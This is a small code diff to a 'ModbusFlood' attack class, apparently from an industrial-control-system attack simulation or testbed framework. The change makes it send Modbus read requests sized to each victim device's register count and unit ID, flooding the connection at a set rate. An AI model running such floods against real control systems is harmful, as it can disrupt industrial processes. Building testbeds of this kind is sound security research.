@@ -29,11 +29,12 @@ class ModbusFlood(Attack):
                 while True:
                     await stream.read()
 
+        points = foothold.points(victim)
         with suppress(OSError):
             async with foothold.connect(victim, foothold.port(victim)) as stream:
                 discarding = asyncio.create_task(discard(stream))
                 async for count in foothold.ticks(self.rate / len(foothold.victims)):
-                    stream.write(modbus_read(count, 4, 0, 6))
+                    stream.write(modbus_read(count, 4, 0, points.register_count, points.unit))
                 discarding.cancel()
 
     def effect(self, seen: Observations) -> Effect:
